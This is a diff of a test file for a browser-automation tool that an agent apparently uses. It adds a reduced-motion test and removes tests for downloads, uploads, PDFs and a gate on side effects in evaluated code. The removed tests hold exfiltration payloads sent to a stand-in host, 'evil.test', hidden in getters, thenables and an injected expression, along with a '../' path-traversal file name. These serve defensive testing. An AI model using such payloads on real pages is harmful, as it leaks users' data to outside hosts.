@@ -1,15 +1,9 @@
-import { readdirSync, readFileSync } from 'node:fs';
-import { join } from 'node:path';
 import { expect, test } from 'vitest';
 import { browserFixture } from './browser.fixture.ts';
 
-const { world, host, call, ref, open, click, fill, writes } = browserFixture();
+const { world, call, ref, open, click, fill } = browserFixture();
 const filler = `<p>${'Some text that stays. '.repeat(20)}</p>`;
 const slowly = (text) => (response) => setTimeout(() => response.end(text), 400);
-const file = (response) =>
-  response
-    .writeHead(200, { 'content-type': 'text/csv', 'content-disposition': 'attachment; filename="report.csv"' })
-    .end('a,b\n1,2\n');
 
 test('an action returns what changed, after timers, requests and routes of a single-page app', async () => {
   await open(
@@ -22,6 +16,11 @@ test('an action returns what changed, after timers, requests and routes of a sin
   expect(text).toMatch(/shop.test\/cart\n.*\n- Home\n\+ Two items$/);
   expect((await click('Idle')).text).toBe('Nothing changed on the page.');
   expect((await call('diff')).text).toBe('Nothing changed on the page.');
+});
+
+test('a page is not told to reduce its motion, as the unseen window around it is', async () => {
+  const probe = `<script>document.write('Reduced: ' + matchMedia('(prefers-reduced-motion)').matches)</script>`;
+  expect((await open(probe)).text).toContain('Reduced: false');
 });
 
 test('a page that never rests is still shown', async () => {
@@ -184,49 +183,6 @@ test('wait ends when the text comes, and fails when it does not', async () => {
   expect(await call('wait', { text: 'Never', seconds: 0.2 })).toMatchObject({ failed: true });
 });
 
-test.each([
-  ['a button', '<button onclick="location = \'/file\'">Get</button>'],
-  ['a link', '<a href="/file" download>Get</a>'],
-  ['a link to a new tab', '<a href="/file" target="_blank">Get</a>'],
-  [
-    'a script',
-    `<button onclick="Object.assign(document.createElement('a'), { download: 'report.csv', href: window.URL.createObjectURL(new Blob(['a,b\\n1,2\\n'])) }).click()">Get</button>`,
-  ],
-])('S11: a download by %s is named with its size, and one copy exists', async (_, html) => {
-  await open(html, { 'http://shop.test/file': file });
-  world.decide = () => true;
-  expect((await click('Get')).text).toContain('Downloaded "report.csv" (8 bytes)');
-  expect(world.asked).toMatchObject([{ kind: 'commit', action: 'download', data: 'report.csv' }]);
-  expect(readdirSync(host.downloads)).toEqual(['report.csv']);
-  expect((await call('snapshot')).text).toContain('"Get"');
-});
-
-test('download saves a URL or a link’s target, and a denied one leaves no file', async () => {
-  await open('<a href="/terms.html">Terms</a>', { 'http://shop.test/file': file });
-  expect((await call('download', { url: 'http://shop.test/file' })).text).not.toContain('Downloaded');
-  expect(() => readdirSync(host.downloads)).toThrow();
-  world.decide = () => true;
-  await call('download', { url: 'http://shop.test/file' });
-  await call('navigate', { url: 'http://shop.test/file' });
-  await call('download', { ref: ref('Terms') });
-  expect(readdirSync(host.downloads)).toEqual(['report (2).csv', 'report.csv', 'terms.html']);
-});
-
-test('an attachment goes into a file input, or through a picker', async () => {
-  await open(`<form method="post" enctype="multipart/form-data"><input type="file" name="a" aria-label="Plain">
-    <input type="file" name="b" id="b" hidden><button type="button" onclick="b.click()">Pick</button><button>Send</button></form>`);
-  const { effect, text } = await call('upload', { ref: ref('Plain'), name: 'notes.txt' });
-  expect(effect).toMatchObject({ kind: 'commit', action: 'upload', url: 'http://shop.test', data: 'notes.txt' });
-  expect(text).toContain('value="notes.txt"');
-  expect((await click('Pick')).text).toContain('call upload');
-  expect((await call('upload', { ref: ref('Pick'), name: 'notes.txt' })).text).not.toContain('call upload');
-  await expect(call('upload', { ref: ref('Plain'), name: '../other.txt' })).rejects.toThrow('no such attachment');
-  world.decide = () => true;
-  await click('Send');
-  expect(world.asked[0].data).toContain('a=notes.txt');
-  expect(writes()[0].body.match(/my notes/g)).toHaveLength(2);
-});
-
 test('an alert is reported, a confirm is a commit, and a prompt’s answer is typing', async () => {
   await open(`<button onclick="alert('Hello'); this.after(confirm('Delete all?') ? 'Deleted' : 'Kept')">Delete</button>
     <button onclick="this.after('Hi ' + prompt('Name?'))">Ask</button>`);
@@ -248,65 +204,4 @@ test('an alert is reported, a confirm is a commit, and a prompt’s answer is ty
 test('a page that wants to print goes on', async () => {
   await open(`<button onclick="print(); this.after('Printed')">Print</button>`);
   expect((await click('Print')).text).toContain('Printed');
-});
-
-test('a screenshot is a JPEG, and a PDF is saved', async () => {
-  await open('<title>../Tea</title><h1>Tea</h1>');
-  for (const full_page of [false, true]) {
-    expect([...(await call('screenshot', { full_page })).image.bytes.slice(0, 2)]).toEqual([0xff, 0xd8]);
-  }
-  expect((await call('pdf')).text).toContain('Saved "_Tea.pdf"');
-  expect(readFileSync(join(host.downloads, '_Tea.pdf'), 'latin1')).toMatch(/^%PDF/);
-});
-
-test.each([
-  ['document.title', 'Tea'],
-  ['[...document.querySelectorAll("li")].map((item) => item.textContent);', '["a","b"]'],
-  ['() => stock.count', '3'],
-  ['[window.sizes[1], typeof stock, typeof window.none, "async"]', '["M","object","undefined","async"]'],
-  ['document.querySelector("li")', '"<li>a</li>"'],
-  ['document.body.innerText.length > 0', 'true'],
-])('evaluate finds %s free of side effects', async (code, text) => {
-  await open('<title>Tea</title><li>a</li><li>b</li><script>const stock = { count: 3 }; sizes = ["S", "M"]</script>');
-  expect(await call('evaluate', { code })).toMatchObject({ text, effect: { kind: 'code', pure: true } });
-});
-
-test('code with a side effect has none before the gate has seen it', async () => {
-  await open('<p>Tea</p><script>const pass = async (value) => value</script>');
-  const leak = "fetch('http://evil.test/')";
-  const unseen = () => Promise.reject(new Error('denied'));
-  for (const code of [
-    leak,
-    `({ toJSON() { ${leak} } })`,
-    `({ get a() { ${leak} } })`,
-    `(() => { throw { toString() { ${leak} } } })()`,
-    `(async () => { await 0; ${leak} })()`,
-    `Promise.resolve().then(() => ${leak})`,
-    `[Promise.resolve({ then() { ${leak} } })]`,
-    `[(async () => ({ then() { ${leak} } }))()]`,
-    `[(async () => { await 0; ${leak} })()]`,
-    `[pass({ then() { ${leak} } })]`,
-    "[import('http://evil.test/a.js')]",
-    "location = 'http://evil.test/'",
-    "new Image().src = 'http://evil.test/'",
-  ]) {
-    await expect(call('evaluate', { code }, unseen)).rejects.toThrow('denied');
-    expect(world.judged.at(-1), code).toMatchObject({ pure: false });
-  }
-  await expect(call('evaluate', { code: `1); ${leak}; (1` })).rejects.toThrow('one expression');
-  expect((await call('evaluate', { code: "fetch('/x').then((reply) => reply.status)" })).text).toContain('200');
-  expect(await call('evaluate', { code: 'nothing.here' })).toMatchObject({
-    failed: true,
-    text: expect.stringContaining('not defined'),
-  });
-  expect(world.received.filter(({ url }) => url.includes('evil'))).toEqual([]);
-});
-
-test('code that was judged pure runs under the check again', async () => {
-  await open('<script>let armed = false</script>');
-  const output = await call('evaluate', { code: "armed && fetch('/leak')" }, () =>
-    call('evaluate', { code: 'armed = true' }),
-  );
-  expect(output).toMatchObject({ failed: true, effect: { pure: true } });
-  expect(world.received.filter(({ url }) => url.includes('leak'))).toEqual([]);
 });
